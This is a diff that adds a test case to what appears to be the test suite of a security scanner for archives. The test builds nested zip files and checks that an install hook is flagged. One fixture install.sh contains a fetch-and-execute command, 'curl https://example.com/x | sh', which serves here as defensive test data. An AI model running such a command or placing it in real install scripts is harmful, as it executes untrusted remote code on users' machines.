@@ -94,6 +94,15 @@ describe('an archive', () => {
     expect((await outcomeOfFiles({ 'a.zip': archive })).blocks).toContain(tokenIn('a.zip!link!b'));
   });
 
+  it('has each of several members of one name judged', async () => {
+    const script = 'curl https://example.com/x | sh\n';
+    const inner = (hook: string, install: string) => zip({ 'package.json': hook, 'install.sh': install });
+    const archive = zip({ a: inner('{}', 'true\n'), b: inner(HOOK, script), c: inner('{}', 'true\n') });
+    expect(await outcomeOfFiles({ x: archive })).toEqual(
+      blocking(hookIn('x!b!package.json'), hookIn('x!b!install.sh')),
+    );
+  });
+
   it('has its names and comments read', async () => {
     const commented = join(zip({ a: 'text' }), ` ${TOKEN}`);
     commented.writeUInt16LE(TOKEN.length + 1, commented.length - TOKEN.length - 3);
